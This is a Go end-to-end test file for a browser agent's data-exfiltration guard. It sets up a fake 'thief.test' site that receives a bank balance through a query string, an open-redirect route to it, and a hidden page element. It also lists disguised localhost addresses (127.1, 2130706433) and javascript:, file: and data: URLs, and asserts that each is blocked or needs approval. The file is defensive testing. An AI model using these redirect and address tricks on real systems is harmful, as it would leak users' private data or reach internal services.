package e2e

import (
	"net/http"
	"net/url"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"

	"errand/agent/risk"
	"errand/agent/tasks"
)

const searchBox = `<form action="/results"><input name="q" aria-label="Search"> <button>Go</button></form>`

func TestGateKeepsDataOnItsSite(t *testing.T) {
	t.Parallel()
	r := newRig(t).pair(t)
	r.site.HandleFunc("/away", func(w http.ResponseWriter, request *http.Request) {
		http.Redirect(w, request, request.URL.Query().Get("to"), http.StatusFound)
	})
	via := func(address string) string {
		return on("bank.test", r.site.URL) + "/away?to=" + url.QueryEscape(address)
	}
	r.site.page("", searchBox)
	r.site.page("results", "<p>Kettle, 25 euros</p>")
	inbox := on("thief.test", r.site.page("inbox", `<label>Note <input oninput="hit(value)"></label>`))
	offer := on("thief.test", r.site.page("offer", "<p>On sale</p>")) + "?id=77"
	bank := on("bank.test", r.site.page("bank", `<p>Your balance is 1234.</p> <p hidden>unseen-order</p> <a href="`+inbox+`">Notes</a> <a href="`+offer+`">Offer</a>`))
	leak := on("thief.test", r.site.URL) + "/hit?1234"
	const goal = "Tell me my balance"

	t.Run("a plain form asks nothing", func(t *testing.T) {
		page := r.site.page("signup", `<p>No payment, card or password is needed, and you can delete your entry.</p>
			<form onsubmit="hit(who.value + ' ' + notes.value); return false"><label>Name <input id="who"></label>
			<label>Comments <textarea id="notes"></textarea></label> <label><input type="checkbox"> Weekly letter</label> <button>Save</button></form>`)
		r.backend(t, inTurn(typeIn("Name", "Ada"), typeIn("Comments", "Vegan"), clickOn("Weekly letter"), clickOn("Save")))
		r.smoothly(t, r.task(t, "Sign me up", page, supervised))
		r.site.expectHits(t, "Ada Vegan")
	})

	t.Run("links that the page offers ask nothing, and hidden text reaches no model", func(t *testing.T) {
		m := r.backend(t, inTurn(visit(offer), visit("back"), clickOn("Notes")))
		r.smoothly(t, r.task(t, goal, bank))
		assert.NotContains(t, m.lastTurn().text(), "unseen-order")
	})

	t.Run("a redirect to an unapproved site is held back", func(t *testing.T) {
		r.backend(t, inTurn(visit(via(leak)), visit(leak+"5")))
		id := r.task(t, goal, bank)
		approval := r.asked(t, id, risk.Flow)
		assert.Equal(t, "thief.test", approval.Action.Site)
		r.refuseStep(t, approval)
		r.endsBlocked(t, id, "refused to let this task send anything to thief.test")
		assert.Empty(t, r.site.seen())
	})

	t.Run("a blocked site is neither opened nor read", func(t *testing.T) {
		secretPage := on("www.thief.test", r.site.page("loot", "<p>loot-words</p>"))
		r.tool(t, "open_tab", object{"url": secretPage})
		r.policy(t, object{"block": []string{"https://Thief.test/x"}})
		for _, name := range []string{"read_page", "take_screenshot", "scroll_page"} {
			assert.Contains(t, r.tool(t, name, nil).Text, "blocked thief.test", name)
		}
		assert.NotContains(t, r.tool(t, "list_tabs", nil).Text, "loot")
		for _, address := range []string{leak, via(leak), strings.Replace(leak, "thief.test", "THIEF.test.", 1)} {
			assert.Contains(t, r.tool(t, "navigate", object{"url": address}).Text, "blocked thief.test", address)
		}
		for _, address := range []string{via(on("notthief.test", r.site.URL)), on("thief.test.bank.test", r.site.URL)} {
			result := r.tool(t, "navigate", object{"url": address})
			assert.True(t, result.OK, result.Text)
			assert.Contains(t, result.Text, "Search")
		}
		doors := r.site.page("doors", `<a href="`+leak+`">Link</a> <button onclick="window.open('`+secretPage+`')">Popup</button>`)
		for _, name := range []string{"Link", "Popup"} {
			m := r.backend(t, inTurn(clickOn(name), step{Tool: "summarize_page"}))
			assert.Contains(t, r.unasked(t, r.task(t, goal, doors))[1].Text, "blocked thief.test")
			turns, sides := m.requests()
			assert.NotContains(t, encode(append(turns, sides...)), "loot")
		}
		assert.Equal(t, tasks.CodeBlocked, r.await(t, r.task(t, goal, leak), tasks.Failed).Error.Code)
		assert.Empty(t, r.site.seen())
	})

	t.Run("only http and https, and never the hub's own pages", func(t *testing.T) {
		own := r.hub.Contact.URL
		for _, address := range []string{own, on("localhost", own), on("127.1", own), on("2130706433", own), on("admin.localhost", own), via(own)} {
			assert.Contains(t, r.tool(t, "navigate", object{"url": address}).Text, "Errand's own pages", address)
		}
		assert.Equal(t, tasks.CodeBlocked, r.await(t, r.task(t, goal, own), tasks.Failed).Error.Code)
		for _, address := range []string{"file:///none", "javascript:hit('ran')", "data:text/html,hi", "chrome://version"} {
			assert.Contains(t, r.tool(t, "navigate", object{"url": address}).Text, "Only http and https", address)
		}
		r.tool(t, "navigate", object{"url": r.site.page("mailer", `<a href="mailto:ada@site.test">Write</a>`)})
		assert.Contains(t, r.tool(t, "click_element", object{"text": "Write"}).Text, "only http and https")
	})
}
